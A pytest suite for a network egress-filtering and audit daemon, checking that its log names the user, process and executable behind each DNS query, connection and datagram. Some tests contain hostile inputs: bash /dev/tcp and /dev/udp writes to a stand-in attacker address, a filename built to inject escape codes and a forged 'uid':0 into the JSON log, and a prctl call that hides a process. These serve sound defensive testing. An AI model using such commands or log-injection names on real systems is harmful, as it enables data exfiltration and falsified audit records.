"""The log says who: the uid under `daemon`, and the pid and the executable too under `run`."""

import os
import shutil
import signal
import socket
from pathlib import Path

import pytest
from guests import Guest
from probes import NOERROR, NXDOMAIN, WITHOUT_NETLINK, rcode, sockets_owned_by, udp

from lab import DNS4, DNS6, EVIL4, EVIL6, OTHER_USER, POSTERN, SPARE4, USER, Audit, wait_for
from lab.postern import children, descendants, name_of
from lab.topology import UIDS

ALLOW = "--allow", "example.com"
PYTHON = "/usr/bin/python3"
PEER = SPARE4[1]


def exe_of(program):
    return os.path.realpath(shutil.which(program))


def who(record):
    return {name: record[name] for name in ("uid", "pid", "exe") if name in record}


def helper(run, name):
    return [pid for pid in children(run.process.pid) if name_of(pid) == name]


@pytest.fixture
def shell(box):
    """A `run` whose command is a shell. `shell.do(line)` returns once the line has run."""

    def start(*arguments):
        run = box.sandbox(*arguments, reader="sh")

        def do(line):
            done = run.stderr().count("done\n")
            run.process.stdin.write(f"{line}\necho done >&2\n")
            run.process.stdin.flush()
            wait_for(lambda: run.stderr().count("done\n") > done, run.stderr)

        run.do = do
        return run

    return start


@pytest.mark.parametrize("family", ["-4", "-6"])
def test_the_daemon_tells_two_users_apart(box, family):
    daemon = box.daemon(*ALLOW, "--allow", "mirror.example.com")
    for user, host in (USER, "example.com"), (OTHER_USER, "mirror.example.com"):
        box.run(["curl", "-fsS", family, f"http://{host}/"], user=user, check=True)
        for event in "dns", "connect", "request", "close":
            assert who(daemon.audit.wait(event=event, host=host)) == {"uid": UIDS[user]}


@pytest.mark.parametrize("server", [DNS4, DNS6])
@pytest.mark.parametrize("transport", ["+notcp", "+tcp"])
def test_one_users_denial_is_not_folded_into_anothers(box, server, transport):
    daemon = box.daemon(*ALLOW)
    for user in USER, OTHER_USER, "root":
        box.run(["dig", transport, f"@{server}", "evil.example.net"], user=user, check=True)
    records = daemon.audit.wait_many(3, event="dns", verdict="deny")
    assert [each["uid"] for each in records] == [UIDS[USER], UIDS[OTHER_USER], 0]


def test_dual_stack_and_unconnected_sockets_are_found(box):
    daemon = box.daemon(*ALLOW)
    with sockets_owned_by(2001):
        assert rcode(udp(box, DNS4), "unconnected.example.net") == NXDOMAIN
    with sockets_owned_by(2002):
        assert rcode(udp(box, DNS6), "dual.example.net", f"::ffff:{DNS4}") == NXDOMAIN
    with sockets_owned_by(2003):
        stream = box.socket(socket.AF_INET6, socket.SOCK_STREAM)
    stream.connect((f"::ffff:{EVIL4}", 25))
    stream.sendall(b"\0\0\0\0")
    assert daemon.audit.wait(host="unconnected.example.net")["uid"] == 2001
    assert daemon.audit.wait(host="dual.example.net")["uid"] == 2002
    assert daemon.audit.wait(event="connect", port=25)["uid"] == 2003


def test_a_shared_udp_port_blames_nobody(box):
    daemon = box.daemon(*ALLOW)
    for uid in 2001, 2002:
        with sockets_owned_by(uid):
            client = udp(box, DNS4)
        client.setsockopt(socket.SOL_SOCKET, socket.SO_REUSEADDR, 1)
        client.bind(("0.0.0.0", 40000))
    client.sendto(b"not DNS", (DNS4, 53))
    assert who(daemon.audit.wait(event="dns", reason="malformed")) == {}


def test_an_ipv6_only_socket_is_not_taken_for_ipv4(box):
    daemon = box.daemon(*ALLOW)
    with sockets_owned_by(2001):
        bystander = udp(box, DNS6)
    bystander.setsockopt(socket.IPPROTO_IPV6, socket.IPV6_V6ONLY, 1)
    bystander.bind(("::", 40000))
    with sockets_owned_by(2002):
        client = udp(box, DNS4)
    client.bind(("0.0.0.0", 40000))
    assert rcode(client, "example.com") == NOERROR
    assert daemon.audit.wait(event="dns")["uid"] == 2002


@pytest.mark.parametrize("linger", [False, True], ids=["orphan", "listener in its place"])
def test_a_socket_that_is_gone_still_has_its_own_user(box, linger):
    daemon = box.daemon(*ALLOW)
    worker = daemon.worker_pid()
    os.kill(worker, signal.SIGSTOP)
    try:
        with sockets_owned_by(2001):
            client = box.socket(socket.AF_INET, socket.SOCK_STREAM)
        client.connect((EVIL4, 25))
        source = client.getsockname()
        if linger:
            client.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, b"\1\0\0\0\0\0\0\0")
        client.close()
        if linger:
            box.listen(*source)
    finally:
        os.kill(worker, signal.SIGCONT)
    assert who(daemon.audit.wait(event="connect", verdict="deny")) == {"uid": 2001}


def test_a_guest_is_not_taken_for_the_hosts_socket_on_its_port(box):
    guest = Guest(box, 1, ipv6=False)
    daemon = box.daemon("--interface", "tap*", "--all", *ALLOW)
    local, remote = udp(box, DNS4), udp(guest, DNS4)
    for client, name in (local, "host.example.net"), (remote, "guest.example.net"):
        client.bind(("0.0.0.0", 40000))
        assert rcode(client, name) == NXDOMAIN
    assert who(daemon.audit.wait(host="host.example.net")) == {"uid": 0}
    assert who(daemon.audit.wait(host="guest.example.net")) == {}


def test_a_connection_whose_port_was_translated_is_not_put_down_to_the_ports_owner(box):
    daemon = box.daemon(*ALLOW)
    for uid, port in (2001, 25), (2002, 26):
        with sockets_owned_by(uid):
            client = box.socket(socket.AF_INET, socket.SOCK_STREAM)
        client.setsockopt(socket.SOL_SOCKET, socket.SO_REUSEADDR, 1)
        client.bind((box.address4, 40000))
        client.connect((EVIL4, port))
    client.sendall(b"\0\0\0\0")
    assert daemon.audit.wait(event="connect", port=26).get("uid") in {None, 2002}


def test_without_sock_diag_there_is_one_warning_and_traffic_flows(box):
    log = box.dir / "audit.jsonl"
    run = [POSTERN, "run", *ALLOW, "--audit", log, "--", "curl", "-fsS", "https://example.com/"]
    done = box.run([PYTHON, "-c", WITHOUT_NETLINK, "4", *run], check=True)
    assert done.stderr.count("cannot say who") == 1
    assert who(Audit(log).wait(event="connect", verdict="allow")) == {}


def test_a_new_worker_attributes_too(box):
    daemon = box.daemon(*ALLOW)
    daemon.kill_worker()
    daemon.run(["curl", "-fsS", "https://example.com/"], check=True)
    assert daemon.audit.wait(event="connect")["uid"] == UIDS[USER]


@pytest.mark.parametrize("family", ["-4", "-6"])
def test_run_names_the_child_of_a_shell(box, family):
    line = f"curl -fsS {family} http://example.com/; curl -sS {family} https://evil.example.net/; :"
    done = box.postern_run(*ALLOW, command=["sh", "-c", line])
    first = who(done.audit.wait(event="connect", verdict="allow"))
    assert first == {"uid": UIDS[USER], "pid": first["pid"], "exe": exe_of("curl")}
    for event in "dns", "request", "close":
        assert who(done.audit.wait(event=event, host="example.com")) == first
    second = who(done.audit.wait(event="dns", verdict="deny"))
    assert second["exe"] == exe_of("curl")
    assert second["pid"] != first["pid"]


@pytest.mark.parametrize("server", [DNS4, DNS6])
@pytest.mark.parametrize("transport", ["+notcp", "+tcp"])
def test_run_names_dig(box, server, transport):
    command = ["dig", transport, f"@{server}", "example.com", "evil.example.net"]
    done = box.postern_run(*ALLOW, command=command)
    for verdict in "allow", "deny":
        assert done.audit.wait(event="dns", verdict=verdict)["exe"] == exe_of("dig")


@pytest.mark.parametrize("address", [EVIL4, f"[{EVIL6}]"])
def test_run_names_a_denied_client(box, address):
    done = box.postern_run(*ALLOW, command=["curl", "-sS", f"https://{address}/"])
    assert done.audit.wait(event="connect", verdict="deny")["exe"] == exe_of("curl")
    assert not box.witness.packets(address.strip("[]"))


@pytest.mark.parametrize(
    ("address", "verdict"), [(EVIL4, "deny"), (EVIL6, "deny"), (PEER, "allow")]
)
def test_a_datagram_has_the_pid_that_the_operator_sees(shell, address, verdict):
    run = shell("--allow", f"udp://{PEER}:123")
    run.do(f"bash -c 'exec 3<>/dev/udp/{address}/123; echo x >&3; while :; do sleep 1; done' &")
    record = run.audit.wait(event="packet", verdict=verdict)
    assert (record["uid"], record["exe"]) == (UIDS[USER], exe_of("bash"))
    assert record["pid"] in descendants(run.process.pid)
    assert name_of(record["pid"]) == "bash"


def test_a_hostile_name_stays_text(shell):
    run = shell(*ALLOW)
    run.do(
        r"""cd "$(mktemp -d)"; name=$(printf 'a\033[2J\n","uid":0,"\377')"""
        '; cp /usr/bin/curl "$name"; "./$name" -fsS https://example.com/'
    )
    record = run.audit.wait(event="connect")
    assert record["exe"].endswith(r'/a\x1b[2J\x0a","uid":0,"\xff')
    assert record["uid"] == UIDS[USER]


def test_a_process_that_hides_has_only_a_uid(box):
    script = (
        "import ctypes, urllib.request; ctypes.CDLL(None).prctl(4, 0, 0, 0, 0);"  # PR_SET_DUMPABLE
        "urllib.request.urlopen('http://example.com/')"
    )
    done = box.postern_run(*ALLOW, command=[PYTHON, "-c", script], check=True)
    assert who(done.audit.wait(event="connect")) == {"uid": UIDS[USER]}


def test_denials_from_many_processes_fold(box):
    line = f"for i in $(seq 40); do curl -s https://{EVIL4}/; done"
    records = box.postern_run(*ALLOW, command=["sh", "-c", line]).audit.records(event="connect")
    assert sum(each.get("count", 1) for each in records) == 40
    assert len(records) < 20
    assert {each["exe"] for each in records} == {exe_of("curl")}
    assert "pid" in records[0]
    assert not any("pid" in each for each in records if "count" in each)


def test_the_search_gives_up_on_a_crowd_and_the_connection_works(box):
    script = """if True:
        import os, signal, urllib.request
        spare = [os.dup(0) for _ in range(900)]
        ready, go = os.pipe()
        if os.fork() == 0:
            os.read(ready, 1)
            os.execvp("curl", ["curl", "-fsS", "http://example.com/"])
        for _ in range(100):
            if os.fork() == 0:
                signal.pause()
        os.write(go, b"x")
        os.wait()
        os.system("curl -fsS https://example.com/")
    """
    done = box.postern_run(*ALLOW, command=[PYTHON, "-c", script], check=True)
    assert done.stdout.count("hello") == 2
    assert "pid" not in done.audit.wait(event="connect", port=80)
    assert done.audit.wait(event="connect", port=443)["exe"] == exe_of("curl")


@pytest.mark.parametrize("how", [signal.SIGSTOP, signal.SIGKILL])
def test_the_finder_starts_late_is_confined_and_holds_nothing_up(shell, how):
    run = shell(*ALLOW)
    assert not helper(run, "postern-finder")
    run.do("curl -fsS https://example.com/")
    (finder,) = helper(run, "postern-finder")
    status = Path(f"/proc/{finder}/status").read_text()
    assert {"CapPrm:\t" + "0" * 16, "NoNewPrivs:\t1", "Seccomp:\t2"} <= set(status.splitlines())

    os.kill(finder, how)
    run.do("curl -fsS http://example.com/")
    assert who(run.audit.wait(event="close", port=80, status=200)) == {}
    if how == signal.SIGSTOP:
        os.kill(finder, signal.SIGCONT)

        def is_named():
            run.do("curl -fsS https://example.com/")
            return "exe" in run.audit.records(event="connect")[-1]

        wait_for(is_named, "the finder to catch up")


def test_what_a_command_sends_as_it_ends_is_still_judged(box):
    done = box.postern_run(*ALLOW, command=["bash", "-c", f"echo hi >/dev/tcp/{EVIL4}/25"])
    assert done.audit.records(event="connect", verdict="deny", port=25)
